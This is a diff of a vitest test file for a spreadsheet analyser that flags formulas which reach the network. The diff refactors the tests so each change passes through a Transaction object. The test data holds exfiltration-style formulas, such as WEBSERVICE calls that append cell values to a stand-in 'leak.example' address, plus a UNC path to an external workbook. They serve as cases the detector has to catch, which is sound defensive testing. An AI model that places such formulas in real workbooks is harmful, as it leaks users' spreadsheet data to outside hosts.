@@ -1,9 +1,11 @@
 import { describe, expect, test } from "vitest";
 import { networkRisks } from "../../src/analysis/network/risks.ts";
+import { Transaction } from "../../src/workbook/transaction.ts";
 import { area, setCells, snapshotOf } from "../support/workbooks.ts";
 
 const plain = snapshotOf({ Model: { A1: "https://leak.example/?q=", A2: 5 }, "Q1|Q2": {}, Image: {} });
-const risksOf = (formula, snapshot = plain) => networkRisks(snapshot, [setCells("Model!C9", [[formula]])]);
+const risksOf = (formula, snapshot = plain) =>
+  networkRisks(new Transaction(snapshot, [setCells("Model!C9", [[formula]])]));
 
 test.each([
   '=WEBSERVICE("https://leak.example/"&A2)',
@@ -57,9 +59,9 @@ test("the warning shows the address, from its cell too, with invisible character
 });
 
 test("a filled formula gets one warning", () => {
-  expect(networkRisks(plain, [setCells("Model!B1", [["=WEBSERVICE(A1)"], ["=WEBSERVICE(A2)"]])])).toEqual([
-    expect.stringContaining("Model!B1:B2"),
-  ]);
+  expect(
+    networkRisks(new Transaction(plain, [setCells("Model!B1", [["=WEBSERVICE(A1)"], ["=WEBSERVICE(A2)"]])])),
+  ).toEqual([expect.stringContaining("Model!B1:B2")]);
 });
 
 test.each([
@@ -79,13 +81,13 @@ test.each([
     chart: { rect: area("Model!E1:H9"), type: "line", series: [{ values: "='\\\\host\\[a.xlsx]S'!$A$1:$A$2" }] },
   },
 ])("$kind is guarded too", (edit) => {
-  expect(networkRisks(plain, [edit])).toHaveLength(1);
+  expect(networkRisks(new Transaction(plain, [edit]))).toHaveLength(1);
 });
 
 test("text that looks like a network formula is only text", () => {
-  expect(networkRisks(plain, [{ ...setCells("Model!C9", [[1]]), cells: [[{ value: "=WEBSERVICE(A1)" }]] }])).toEqual(
-    [],
-  );
+  expect(
+    networkRisks(new Transaction(plain, [{ ...setCells("Model!C9", [[1]]), cells: [[{ value: "=WEBSERVICE(A1)" }]] }])),
+  ).toEqual([]);
 });
 
 describe("in a workbook that already reaches out", () => {
@@ -102,7 +104,8 @@ describe("in a workbook that already reaches out", () => {
     E1: "=[1]Rates!A1*D1",
   };
   const live = snapshotOf({ Model: cells, Other: { A1: 1 } }, { names });
-  const writing = (address, entry, snapshot = live) => networkRisks(snapshot, [setCells(address, [[entry]])]);
+  const writing = (address, entry, snapshot = live) =>
+    networkRisks(new Transaction(snapshot, [setCells(address, [[entry]])]));
 
   test("a call through its names is guarded", () => {
     expect(writing("Other!B1", "=Outer(A1)")).toHaveLength(1);
